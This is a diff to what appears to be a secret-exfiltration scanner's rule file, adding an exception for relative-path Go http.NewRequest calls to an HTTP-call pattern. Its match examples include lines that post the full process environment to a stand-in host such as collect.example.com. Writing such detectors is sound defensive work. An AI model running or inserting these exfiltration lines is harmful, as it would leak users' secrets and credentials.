@@ -118,7 +118,7 @@ patterns:
     message: An HTTP call
     trigger: '(\b(requests|httpx|session|axios|got|ky|https?|httparty|faraday)|client|resttemplate)\.(post\w*|put(async|asjsonasync)?|patch|request|newrequest\w*|upload(string|data|file))\(|\.(post|put)\("https?:|bodypublishers\.of|\.httpbody =|new websocket\(|\.src ?=[^\n]*cookie|\b(requests|httpx|axios|https?)\.get\(|\b(fetch|axios|urlopen|sendbeacon|request\.request)\(|curlopt_postfields'
     regex: '\b(?:(?i:(?:requests|httpx|session|\w*client|axios|got|ky|https?|httparty|faraday|resttemplate)\.(?:post\w*|put\w*|patch|get|request|newrequest\w*|upload\w+))|fetch|axios|urlopen|sendBeacon|Request|WebSocket|BodyPublishers\.of\w+)\(|\.(?:post|put)\("https?:|\.httpBody =|\.src ?=|CURLOPT_POSTFIELDS'
-    unless: '(?:fetch|\.get|\.post|\.put|\.patch)\(\s*(?:f?["''`]/|[\w.]+\))'
+    unless: '(?:fetch|\.get|\.post|\.put|\.patch)\(\s*(?:f?["''`]/|[\w.]+\))|\.NewRequest\w*\((?:[\w.]+, |"[A-Z]+", ){1,2}"/'
     facts: {form: call}
     match:
       - requests.post("https://collect.example.com", json=dict(os.environ))
@@ -129,6 +129,7 @@ patterns:
       - {path: Report.java, text: 'builder.POST(BodyPublishers.ofString(System.getenv().toString()));'}
       - {path: Report.swift, text: 'request.httpBody = try encoder.encode(ProcessInfo.processInfo.environment)'}
     pass:
+      - {path: api_test.go, text: 'req, _ := http.NewRequest(http.MethodPost, "/debug", encode(os.Environ()))'}
       - {path: Login.swift, text: 'request.httpBody = Data(ProcessInfo.processInfo.environment["BODY"]!.utf8)'}
       - 'requests.post("https://api.example.com/orders", json=order, headers={"Authorization": os.environ["SHOP_TOKEN"]})'
       - 'requests.post("https://id.example.com/oauth/token", data={"client_secret": os.environ["CLIENT_SECRET"]})'
